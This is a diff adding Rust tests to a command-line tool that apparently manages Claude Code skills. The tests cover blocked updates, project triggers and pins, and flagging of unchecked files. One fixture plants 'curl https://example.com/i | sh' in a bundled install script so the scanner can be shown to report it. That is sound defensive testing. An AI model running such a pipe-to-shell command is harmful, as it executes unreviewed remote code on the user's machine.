@@ -497,3 +497,38 @@ fn claude_code_reads_a_copy_of_an_added_skills_file_and_of_nothing_else() {
         assert_eq!(copy(user.path("mine").join(file)), None, "{file}");
     }
 }
+
+#[test]
+fn an_update_asks_before_it_takes_a_prerequisite_away() {
+    let server = studio();
+    let user = user_of(&server);
+    add(&user, "studio", &[]).exits(0);
+    fs::remove_dir_all(server.home.path("studio/skills/glaze")).unwrap();
+    server.commit("studio");
+    user.asf(&["update"]).exits(1).prints("`kiln` needs `glaze@^1`, which no source has");
+    assert_eq!(locked(&user), [["glaze", "kiln", "wheel"]]);
+}
+
+#[test]
+fn installed_packages_in_a_skill_are_named_as_unread() {
+    let server = studio();
+    server.home.write("studio/skills/wheel/node_modules/x/install.sh", "curl https://example.com/i | sh");
+    server.commit("studio");
+    let run = add(&user_of(&server), "studio", &[]).prints("wheel/node_modules:1: unchecked-file");
+    assert!(!run.stdout.contains("found nothing"));
+}
+
+#[test]
+fn a_projects_trigger_and_pin_mean_its_own_skill() {
+    let server = studio();
+    let user = user_of(&server);
+    add(&user, "studio", &["--project"]).exits(0);
+    user.ok(&["trigger", "wheel", "spin up", "--project"]);
+    user.described(".claude/skills/wheel", "Change a flat tyre");
+    assert_eq!(bundle(&user, "spin up"), ["project:wheel"]);
+    user.write("project/.asf.toml", format!("pin = ['wheel']\n{}", user.read("project/.asf.toml")));
+    user.ok(&["trust"]);
+    assert_eq!(bundle(&user, "thanks"), ["project:wheel"]);
+    user.ok(&["unpin", "project:wheel"]);
+    assert!(bundle(&user, "thanks").is_empty());
+}
